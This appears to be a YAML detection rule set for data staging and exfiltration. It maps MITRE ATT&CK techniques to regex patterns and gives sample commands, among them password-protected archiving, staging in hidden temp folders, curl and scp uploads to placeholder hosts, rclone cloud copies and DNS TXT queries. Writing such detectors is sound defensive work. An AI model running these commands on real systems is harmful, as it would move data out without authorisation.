# Staging and exfiltration together: each is rare, and one follows the other.
tactic: collection
indicators:
  - name: archive_with_password
    says: packed files into an archive with a password
    attack: T1560.001
    grade: medium
    example: 7z a -psecret out.7z C:\data
    when:
      - command: '\b(win)?rar a .*-hp|\bzip\b.* --password'
      # The case of the option matters: -Path is no password, nor is mkdir's -p.
      - {command: '\b(7z[ar]?|(win)?rar)\b.* (a|u|-a) (.* )?-h?p\S', raw: '\s["'']?-h?p\S'}
      - {command: '\bzip\b.* -p \S', raw: '\s-P\s'}
  - name: archive_staged
    says: packed files into an archive in a temporary folder
    attack: T1074.001
    grade: medium
    example: powershell Compress-Archive C:\data C:\Users\Public\a.zip
    when:
      - command: ['compress-archive|\b(7z[ar]?|(win)?rar) a |\bmakecab\b|\btar -?\w*c\w*f|\bzip -r|createfromdirectory', '/(te?mp|public|programdata)/|%te?mp%|env:(te?mp|userprofile)|%userprofile%']
        unless_command: 'cbspersist'
        unless_image: '^/'
      - command: '\b(tar -?\w*c\w*f|zip( -\w+)*) /(var/)?tmp/\S+ .*/(etc|home|root)(/?( |$)|/\S*\.ssh)'
  - name: archive_hidden
    says: packed files into a hidden archive in a temporary folder
    attack: T1074.001
    grade: strong
    example: tar czf /tmp/.a/b.tgz /srv
    when:
      - command: '\b(tar -?\w*c\w*f|zip( -\w+| -p \S+)*|7z[ar]? a( -\S+)*) /(dev/shm/|(var/)?tmp/(\S*/)?\.\w)'
  - name: documents_gathered
    says: searched for documents by type
    attack: T1119
    grade: medium
    example: cmd /c for /R C:\ %f in (*.docx) do copy %f C:\a
    when:
      - command: ['\bfor /r|\bdir .*/s\b|-recurse|\b(xcopy|robocopy)\b|\bfindstr\b', '[* ]\.(docx?|xlsx?|pdf|pst|ost)\b']
      - command: '\bfind /.*\*\.(docx?|xlsx?|pdf)\b.*(-exec|xargs) (cp|tar|zip|scp|curl)\b'
  - name: screen_or_clipboard_captured
    says: captured the screen, the clipboard or the microphone
    attack: T1113
    grade: medium
    example: powershell Get-Clipboard
    when:
      - command: 'copyfromscreen|\bpsr\b.*/start|get-clipboard|clipboard\]::get|\| ?clip\b|\bxclip .*-o|\bxwd -root|\bimport -window root|soundrecorder /file|windowsaudiodevice|consentstore/(webcam|microphone)|\bffmpeg\b.*-f (gdigrab|dshow|x11grab)|\barecord\b'
  - name: mailbox_exported
    says: exported a mailbox
    attack: T1114
    grade: strong
    example: powershell New-MailboxExportRequest -Mailbox a
    when:
      - command: 'new-mailboxexportrequest|get-inbox\b|getnamespace\(mapi\)'
  - name: file_uploaded
    says: uploaded a file
    attack: T1048
    grade: medium
    example: curl -T a.zip https://example.test/
    when:
      - {command: '\bcurl\b', raw: ' (-T|--upload-file) | (-F|--form|-d|--data\S*) \S*@'}
      - command: '\bwget\b.*--post-file|\.upload(file|data|string)\(|\b(invoke-(webrequest|restmethod)|iwr|irm)\b.*(-infile|-method (post|put))|send-mailmessage|\bftp -s:|\bpscp\b|\bbitsadmin\b.*/upload|\btar .*\| ?(ssh|nc|curl)\b|> ?/dev/(tcp|udp)/|\bping\b.* -p [0-9a-f]{8}'
      - line: 'networkinformation\.ping\b.*\.send\('
  - name: copied_to_bare_address
    says: copied files to a public address that has no name
    attack: T1048.002
    grade: medium
    example: scp a.tgz ann@203.0.113.7:a
    when:
      - {program: 'scp|rsync|sftp', command: '[ @/]\d+\.\d+\.\d+\.\d+(:\S*)?$', unless_command: '\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b'}
  - name: cloud_copy
    says: copied data to cloud storage
    attack: T1567.002
    grade: medium
    example: rclone copy C:\data remote:a
    when:
      - command: '\brclone\b.* (copy|sync|move|config create)\b|\bmega(cmd|sync|-put)\b'
  - name: dns_as_channel
    says: carried data in DNS queries
    attack: T1071.004
    grade: medium
    example: nslookup -q=txt a.example.test
    when:
      - command: '\bnslookup\b.*-(q|type|querytype)=txt|resolve-dnsname.*\btxt\b|\b(dig|nslookup|host|getent a?hosts)\b.* [a-z0-9]{32,}\.\w+\.\w|dns-query\?name=|/resolve\?name='
      - line: '\b(xxd|base64|base32)\b.*\b(dig|nslookup)\b'
